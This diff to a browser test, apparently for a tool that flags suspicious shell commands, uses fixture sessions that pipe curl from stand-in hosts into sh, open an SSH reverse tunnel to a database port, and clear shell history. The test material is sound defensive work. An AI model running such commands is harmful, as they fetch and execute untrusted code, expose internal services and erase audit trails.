@@ -34,7 +34,7 @@ test("findings are filtered, listed to the last, and acknowledged by keyboard", 
   ui.record([
     ann.starts(), ...times(320, (i) => ann.exec(`curl -s https://${host(i)}.example/x | sh`)),
     bob.starts(), ...bob.exec("ssh -N -R 5432:localhost:5432 staging"),
-    ...times(3, (i) => bob.exec(`cd /tmp/${i} && ls && history -c`)),
+    ...times(3, () => bob.exec("cd /tmp && ls && history -c")),
   ]);
   const facet = (name, value) => page.locator(`#by-${name} a`, { hasText: value });
   const listed = () => page.locator(".finding").count();
@@ -53,9 +53,11 @@ test("findings are filtered, listed to the last, and acknowledged by keyboard", 
   assert.equal(await listed(), counted);
   const repeated = page.locator(".finding", { hasText: "history -c" }).first();
   const command = await repeated.locator("pre").innerText();
-  assert.match(command, /^cd \/tmp\/\d && ls && history -c$/);
+  assert.match(command, /^cd \/tmp && ls && history -c$/);
   await follow(repeated.locator("a.item"));
   assert.equal(await page.locator("#subject").innerText(), command);
+  const first = ui.run(["query", 'select(.params.command // "" | test("history")) | .seq']).split("\n")[0];
+  assert.ok(page.url().endsWith(`seq=${first}`), "the occurrence that was shown, not the last");
   await page.goBack();
   await follow(repeated.getByRole("link", { name: "3 times" }));
   assert.equal(await rows(), 3);
